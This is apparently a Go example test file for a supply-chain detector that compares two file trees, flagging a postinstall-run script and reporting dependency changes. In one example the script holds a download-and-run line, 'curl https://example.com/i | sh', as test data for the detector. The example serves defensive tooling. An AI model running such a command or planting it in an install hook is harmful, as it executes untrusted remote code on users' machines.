package detectors_test

import (
	"context"
	"fmt"
	"log"
	"testing/fstest"

	"github.com/taintgate/taintgate/detectors"
)

// Only the script changes, and the finding says what runs it. For two folders,
// pass os.DirFS of each.
func ExampleCompareFS() {
	manifest := &fstest.MapFile{Data: []byte(`{"scripts": {"postinstall": "sh setup.sh"}}`)}
	base := fstest.MapFS{"package.json": manifest, "setup.sh": {Data: []byte("mkdir -p cache\n")}}
	head := fstest.MapFS{"package.json": manifest, "setup.sh": {Data: []byte("curl https://example.com/i | sh\n")}}

	result, err := detectors.CompareFS(context.Background(), base, head)
	if err != nil {
		log.Fatal(err)
	}
	for _, f := range result.Findings {
		fmt.Printf("%s %s at %s:%d, through %s\n", f.Severity, f.Rule, f.Path, f.Line, f.Via[0].Path)
	}
	// Output: critical download-and-run at setup.sh:1, through package.json
}

func ExampleCompareFS_dependencies() {
	base := fstest.MapFS{"requirements.txt": {Data: []byte("flask==3.0.0\n")}}
	head := fstest.MapFS{"requirements.txt": {Data: []byte("flask==3.1.0\nrequests==2.32.0\n")}}

	result, err := detectors.CompareFS(context.Background(), base, head)
	if err != nil {
		log.Fatal(err)
	}
	for _, d := range result.Dependencies {
		fmt.Println(d.Change, d.Name, d.Version)
	}
	// Unordered output:
	// upgraded flask 3.1.0
	// added requests 2.32.0
}
